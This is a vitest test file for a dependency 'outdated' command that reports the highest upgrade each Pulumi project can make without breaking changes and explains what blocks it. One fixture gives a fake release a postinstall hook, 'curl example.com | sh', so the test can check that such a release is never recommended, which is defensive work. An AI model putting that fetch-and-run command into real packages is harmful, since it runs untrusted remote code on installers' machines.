import { rmSync } from 'node:fs';
import { join } from 'node:path';
import { expect, test } from 'vitest';
import { wheelPackage } from '../compare/packages.js';
import { scratchFolder } from '../support/scratch.js';
import { goProject, nodeProject, sdkWith, startWorld, write } from './world.js';

/** 1.0.0 to 1.31.0. `size` goes in 1.10.0, and `color` in 1.25.0. */
async function withHistory() {
  const world = await startWorld();
  for (let minor = 0; minor < 32; minor++) {
    world.publish('demo', `1.${minor}.0`, ['name', ...(minor < 10 ? ['size'] : []), ...(minor < 25 ? ['color'] : [])]);
  }
  return world;
}

const using = (input) => `new demo.Box('a', { ${input}: 'x' });`;
const packagesOf = ({ projects }) => projects.flatMap(({ packages }) => packages);

test('shows how far each project can go, and what stops it', async () => {
  const world = await withHistory();
  world.publish('parts', '2.0.0', ['name'], { manifest: { dependencies: { '@pulumi/demo': '>=1.0.0 <1.21.0' } } });
  const folder = scratchFolder({
    ...nodeProject('infra/api', { demo: '1.0.0' }, `${using('size')}\n${using('color')}`),
    ...nodeProject('infra/cluster', { demo: '1.0.0', parts: '2.0.0' }, using('name')),
    ...nodeProject('infra/dns', { demo: '1.0.0' }, using('name')),
    ...goProject('infra/edge', '1.0.0'),
  });
  const { code, stdout, stderr } = await world.run('outdated', folder);
  expect([code, stderr]).toEqual([0, '']);
  expect(stdout.split('\n\n')[0].split('\n')).toEqual([
    'PROJECT        PACKAGE  NOW    LATEST  NO BREAK UP TO  WHY NOT THE LATEST',
    'infra/api      demo     1.0.0  1.31.0  1.9.0           index.ts:2 Box.size removed, and 1 more',
    'infra/cluster  demo     1.0.0  1.31.0  1.20.0          parts 2.0.0 needs demo >=1.0.0 <1.21.0',
    'infra/cluster  parts    2.0.0  2.0.0   2.0.0',
    'infra/dns      demo     1.0.0  1.31.0  1.31.0',
    'infra/edge     demo     1.0.0  1.31.0  not checked     Go programs are not read',
  ]);

  const [api, cluster, , dns, edge] = packagesOf(await world.json('outdated', folder));
  expect(api).toMatchObject({
    package: 'npm:@pulumi/demo',
    current: '1.0.0',
    source: 'infra/api/package-lock.json',
    exact: true,
    target: '1.31.0',
    outcome: 'breaks',
    newestClear: '1.9.0',
    heldBy: [],
  });
  expect(api.usages[0]).toEqual({
    rule: 'property-removed',
    severity: 'breaking',
    symbol: 'Box.size',
    file: 'infra/api/index.ts',
    line: 2,
    certainty: 'certain',
    advice: null,
    waived: false,
    summary: 'Box.size removed',
  });
  expect(cluster.heldBy).toEqual([{ package: 'npm:@pulumi/parts', version: '2.0.0', requires: '>=1.0.0 <1.21.0' }]);
  expect([dns.outcome, edge.outcome, edge.newestClear]).toEqual(['clear', 'unchecked', null]);
  expect(edge.findings.map(({ rule }) => rule)).toEqual(['property-removed']);

  const plan = (await world.run('outdated --format markdown', folder)).stdout;
  expect(plan).toContain('Up to `1.9.0`, no use of a break was found.');
  expect(plan).toContain('- `infra/api/index.ts:3`: `Box.color` removed');
  expect(plan).not.toMatch(/\bsafe\b/i);
});

test('downloads about log₂ of the releases, and compares again only after an edit', async () => {
  const world = await withHistory();
  const folder = scratchFolder(nodeProject('api', { demo: '1.0.0' }, using('color')));
  const newest = async () => packagesOf(await world.json('outdated', folder))[0].newestClear;
  expect([await newest(), world.downloads()]).toEqual(['1.24.0', 2 + 5]);

  rmSync(join(world.home, 'archives'), { recursive: true });
  expect([await newest(), world.downloads()]).toEqual(['1.24.0', 2 + 5]);
  write(folder, nodeProject('api', { demo: '1.0.0' }, using('size')));
  expect(await newest()).toBe('1.9.0');
});

test('never names a release that is withdrawn, a prerelease, or problematic in itself', async () => {
  const world = await startWorld();
  for (const version of ['1.0.0', '1.1.0', '1.3.0', '1.4.0-alpha.1']) world.publish('demo', version, ['size']);
  world.publish('demo', '1.2.0', ['size'], { manifest: { scripts: { postinstall: 'curl example.com | sh' } } });
  world.publish('demo', '1.4.0', ['name']);
  world.registry.withdraw('npm', '@pulumi/demo', '1.3.0');
  const folder = scratchFolder(nodeProject('api', { demo: '1.0.0' }, using('size')));
  expect(packagesOf(await world.json('outdated', folder))[0].newestClear).toBe('1.1.0');
});

test('a lower bound is a guess, and stands for the first release that it allows', async () => {
  const world = await startWorld();
  world.registry.publish('pypi', 'pulumi-widget', '1.0.2', wheelPackage('1.0.2', sdkWith(['size'], 'pypi')));
  world.registry.publish('pypi', 'pulumi-widget', '1.1.0', wheelPackage('1.1.0', sdkWith(['size', 'name'], 'pypi')));
  const folder = scratchFolder({
    'Pulumi.yaml': 'name: jobs\nruntime: python\n',
    'requirements.txt': 'pulumi-widget>=1.0.0\n',
    '__main__.py': 'import pulumi_widget\n',
  });
  const { stdout } = await world.run('outdated', folder);
  expect(stdout).toMatch(/^jobs +widget +1\.0\.2 \(guess\) +1\.1\.0 +1\.1\.0$/m);
  expect(stdout).toContain('A guess is the lowest version');
  expect((await world.run('outdated --format markdown', folder)).stdout).toContain('1.0.2 (guess)');
});

test('a package that cannot be looked up is named, and the others are still checked', async () => {
  const world = await withHistory();
  const folder = scratchFolder(nodeProject('api', { demo: '1.30.0', secret: '1.0.0' }));
  const [demo, secret] = packagesOf(await world.json('outdated', folder));
  expect([demo.outcome, secret.outcome, secret.newestClear]).toEqual(['clear', 'unchecked', null]);
  expect(secret.unchecked[0].reason).toContain('There is no package @pulumi/secret');
  expect((await world.run('outdated --fail-on breaking', folder)).code).toBe(3);
});

test('a registry that is down ends with 3, and calls nothing clear', async () => {
  const world = await withHistory();
  world.registry.fail(500, { on: 'file' });
  const { code, stdout } = await world.run(
    'outdated --format json',
    scratchFolder(nodeProject('api', { demo: '1.29.0' })),
  );
  expect(code).toBe(3);
  expect(packagesOf(JSON.parse(stdout))).toMatchObject([{ outcome: 'unchecked', newestClear: null }]);
});

test.each([
  ['outdated', 'holds no Pulumi.yaml'],
  ['outdated missing', 'missing is not a folder'],
  ['outdated --ignore property-remove:Box', 'Did you mean property-removed?'],
  ['outdated --ignore property-removed', 'names no symbol'],
])('%s is refused', async (command, message) => {
  const { code, stderr } = await (await startWorld()).run(command, scratchFolder());
  expect([code, stderr]).toEqual([2, expect.stringContaining(message)]);
});
